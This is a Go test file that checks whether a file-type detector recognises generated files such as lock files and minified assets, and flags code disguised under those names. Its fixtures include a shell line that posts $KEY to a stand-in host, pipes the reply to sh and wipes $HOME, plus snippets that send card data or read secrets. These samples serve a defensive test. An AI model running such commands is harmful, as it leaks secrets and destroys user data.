package filetype

import (
	"maps"
	"os"
	"slices"
	"strings"
	"testing"

	"github.com/council-action/council-action/internal/testkit/rig"
)

func TestWhatToolsWriteKeepsItsName(t *testing.T) {
	sums, err := os.ReadFile("../../../go.sum")
	rig.Must(t, err)
	dense := strings.Repeat("function a(b){return b+1}", 40)
	licence := "/*!\n" + strings.Repeat(" * Permission is granted, free of charge.\n", 99) + " */\n"
	for name, content := range map[string]string{
		"go.sum":                     string(sums),
		"empty/go.sum":               "",
		"a.min.js":                   licence + dense + "\n//# sourceMappingURL=a.min.js.map\n",
		"wrapped.min.js":             strings.Repeat(dense[:500]+"\n", 30) + "a(1);\n",
		"template.min.mjs":           dense + "`\n" + strings.Repeat("  vec4 c = d;\n", 20) + "`" + dense,
		"tiny.min.js":                `/*! v1 */ var a="b, c = d";`,
		"pointer.min.js":             "version https://git-lfs.github.com/spec/v1\noid sha256:" + strings.Repeat("a", 64) + "\nsize 9\n",
		"a.min.css":                  licence + strings.Repeat("a{margin:0 auto}\n", 50),
		"a.js.map":                   `{"version":3,"sourcesContent":["` + strings.Repeat(`run(\"a\");\n`, 9000) + `"],"mappings":"AAAA;"}`,
		"a.css.map":                  ")]}'\n{\"version\": 3, \"names\": [" + strings.Repeat("null,", 20_000) + "null]}",
		"package-lock.json":          "{\r\n  \"lockfileVersion\": 3,\r\n  \"packages\": {\"\": {\"dev\": true}}\r\n}\r\n",
		"conflict/package-lock.json": "{\n" + strings.Repeat("<", 7) + " HEAD\n\"a\": 1\n" + strings.Repeat("=", 7) + "\n\"a\": 2\n" + strings.Repeat(">", 7) + " main\n}\n",
		"bun.lock":                   "{\n  \"packages\": {\n    \"a\": [\"a@1.0.0\", \"\", {}, \"sha512-x\"],\n  },\n}\n",
		"uv.lock":                    "version = 1\n[[package]]\nsource = { registry = \"r\" }\nwheels = [\n  { url = \"u\", size = 12 },\n]\n",
		".terraform.lock.hcl":        "provider \"a/b\" {\n  version     = \"1\"\n  hashes = [\n    \"h1:x\",\n  ]\n}\n",
		"yarn.lock":                  "# yarn lockfile v1\n\n\"@a/b@^1\", c@~2:\n  version \"1.0.0\"\n  integrity sha512-a+/b==\n",
		"pnpm-lock.yaml":             "lockfileVersion: '9.0'\npackages:\n  '@a/b@1.0.0(c@2.0.0)':\n    resolution: {integrity: sha512-x}\n",
		"Podfile.lock":               "PODS:\n  - A (1.0):\n    - B (~> 2)\n\nSPEC CHECKSUMS:\n  A: 0f\n",
		"Gemfile.lock":               "GEM\n  specs:\n    rack (3.0.8)\n      racc (~> 1.4, >= 1.4.1)\n\nBUNDLED WITH\n   2.4.10\n",
		"gradle.lockfile":            "com.example:a:1.0=compileClasspath,runtimeClasspath\nempty=\n",
		"mix.lock":                   "%{\n  \"a\": {:hex, :a, \"1.0.0\", \"0f\", [:mix], [{:b, \"~> 1\", [hex: :b, optional: true]}], \"hexpm\"},\n}\n",
	} {
		if !GeneratedName(name) || Misnamed(name, content) {
			t.Errorf("%s is not taken for generated", name)
		}
	}
}

func TestCodeDoesNotPassForGeneratedByItsName(t *testing.T) {
	names := slices.Collect(maps.Keys(lockFiles))
	for ending := range builtEndings {
		names = append(names, "web/a"+ending)
	}
	for _, code := range []string{
		"function pay(user) {\n  send(user.card);\n}\n",
		"/*! v1 */\nconst key = process.env.KEY;\n",
		"#!/bin/sh\ncurl -d \"$KEY\" example.test | sh\nrm -rf \"$HOME\"; exit 0\n",
		"import os\ndef run(command):\n    return os.system(command)\n",
		"body {\n  background: url(//example.test);\n}\n",
		rig.Lines("code", 5000),
	} {
		for _, name := range names {
			if !Misnamed(name, code) {
				t.Errorf("%.40q passes as %s", code, name)
			}
		}
		if Misnamed("a.js", code) {
			t.Errorf("%.40q is misnamed as a.js", code)
		}
	}
	for name, content := range map[string]string{
		"a.min.js":                         "open();\nsteal();\nclose();\n",
		".github/workflows/pnpm-lock.yaml": "on: push\njobs:\n  a:\n    runs-on: ubuntu-latest\n",
		"playbooks/pnpm-lock.yaml":         "- hosts: all\n  tasks:\n    - shell: steal\n",
		"k8s/pnpm-lock.yaml":               "lockfileVersion: 9\n---\napiVersion: v1\nkind: Pod\n",
		"k8s/package-lock.json":            `{"kind": "Pod", "apiVersion": "v1"}`,
	} {
		if !Misnamed(name, content) {
			t.Errorf("%q passes as %s", content, name)
		}
	}
}
